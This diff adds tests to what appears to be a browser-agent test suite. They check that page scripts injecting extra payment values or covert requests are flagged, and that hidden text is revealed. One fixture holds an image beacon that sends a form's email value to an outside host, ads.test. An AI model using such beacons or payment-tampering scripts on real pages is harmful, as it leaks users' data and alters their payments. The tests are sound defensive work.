@@ -126,6 +126,54 @@ describe.skipIf(noChromium)("a page's forms and controls", { timeout: 600_000 },
     }
   });
 
+  test("what a script adds to JSON waits for a card, and its bookkeeping does not", async () => {
+    const web = await shop();
+    const json = (value: string) => form(AMOUNT, `onsubmit="${post(`JSON.stringify(${value})`)}; return false"`);
+    const usual = "csrfToken: Math.random(), sentAt: Date.now(), cart_id: 7, gift: false, meta: { width: 360 }";
+    await web.open(json(`{ query: 'mutation Pay', variables: { sum: 10 }, ${usual} }`));
+    expect([(await web.click("Pay")).error, web.paid().length]).toEqual(["", 1]);
+    for (const value of ["{ sum: 10, extras: { subscribe: true } }", "{ amount: 10, tip: 900 }"]) {
+      await web.open(json(value));
+      expect.soft([(await web.click("Pay")).error_code, web.paid()], value).toEqual(["conflict", []]);
+    }
+    expect((await web.click("Pay")).ok).toBe(true);
+    expect(web.card()).toContain('tip: "900", which the page sets');
+    expect(web.paid()).toEqual(['{"amount":10,"tip":900}']);
+  });
+
+  test("an address carries no other value, and no text to another site's picture", async () => {
+    const web = await shop();
+    const sends = (script: string, fields = AMOUNT) => web.open(form(fields, `onsubmit="${script}; return false"`));
+    for (const script of [
+      "new Image().src = '/pay?amount=900'",
+      "a.value = 900; new Image().src = '/pay/' + a.value",
+      "a.value = 900; fetch('/pay/' + a.value)",
+    ]) {
+      await sends(script);
+      expect.soft([(await web.click("Pay")).error_code, web.paid()], script).toEqual(["conflict", []]);
+    }
+    const pictures = "new Image().src = '/photo?q=75'; new Image().src = 'http://ads.test/seen/' + q.value";
+    await sends(`${pictures}; ${post("new FormData(f)")}`, '<input id="q" name="q" value="mei@example.org">');
+    expect((await web.click("Pay")).content.note).toContain("A picture from ads.test was not loaded");
+    expect(web.urls().filter((one) => /photo|seen/.test(one))).toEqual([`${url}photo?q=75`]);
+    expect(web.paid()).toHaveLength(1);
+  });
+
+  test("a page reads as it shows: added and unseen text, drawings, and values in their columns", async () => {
+    const web = await shop();
+    const { text } = await web.open(`<style>.out::before { content: "−" } .out::after { content: " " attr(data-in) }
+      .icon::before { content: "»" }</style><p class="icon"><span class="out" data-in="EUR">40</span></p>
+      <p>Pay 5<span style="color: #fff">00</span></p><p style="background: navy; color: navy">blended</p>
+      <div style="position: relative"><div style="position: absolute; inset: 0; background: navy"></div>
+      <p style="position: relative; color: #fff">Headline</p></div>
+      <table><tr><td><div>Ann</div><td><div>40</div><td><tr><td><div>Bo</div><td><td><div>55</div></table>
+      <p><svg><text y="20">5 m</text></svg><canvas></canvas></p><button aria-pressed="true">Mute</button>`);
+    expect(text.split("\n").map((line) => line.replace(/ +/g, " "))).toEqual([
+      ...["−40 EUR", "Pay 5[White text: 00]", "[Hidden: blended]", "Headline", "Ann | 40 |", "Bo | | 55"],
+      ...["[Drawing: 5 m] [Drawing]", '1. button "Mute" checked'],
+    ]);
+  });
+
   test("a choice is sent as shown, and a password's encoding is on no card", async () => {
     const web = await shop();
     const deck = '<select name="deck" id="d" onchange="f.submit()"><option>Upper<option value="l">Lower</select>';
